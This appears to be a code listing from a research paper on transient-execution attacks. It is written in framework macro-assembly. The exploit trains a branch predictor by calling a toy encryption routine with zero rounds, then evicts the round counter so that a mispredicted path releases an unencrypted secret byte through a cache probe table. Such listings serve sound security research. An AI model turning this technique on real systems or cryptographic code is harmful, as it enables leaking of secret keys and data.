// Listing 1 of the Cassandra paper. The state is declassified after the last round, so a wrong path
// that skips the rounds releases the message.
#include "attacks/transient/exploit.h"

VARIABLE rounds, 0
VARIABLE public, 0
VARIABLE output, 0

// Encrypts the byte at rdi, looks the result up in the table at rsi, and returns the result.
FUNCTION crypto_encrypt
        mov r9, rsi
        LOAD_BYTE eax, rdi
        mov rdx, [rounds]
        test rdx, rdx
        jz 2f
1:      xor eax, [key + rdx - 1]
        imul eax, eax, 167
        and eax, 0xff
        sub rdx, 1
        jnz 1b
2:      mov [output], eax
        DECLASSIFY output
        mov rsi, r9
        mov ecx, eax
        LOOK_UP
        mov eax, ecx
        ret
END crypto_encrypt

FUNCTION exploit
        mov r8, rdi
        .rept 4                         // With no rounds, on a public message.
        mov edi, offset public
        mov esi, offset decoy
        call crypto_encrypt
        lfence
        .endr
        mov qword ptr [rounds], 10
        lea rdi, [secret + r8]
        mov esi, offset probe
        EVICT rounds
        call crypto_encrypt
        lfence
        ret
END exploit
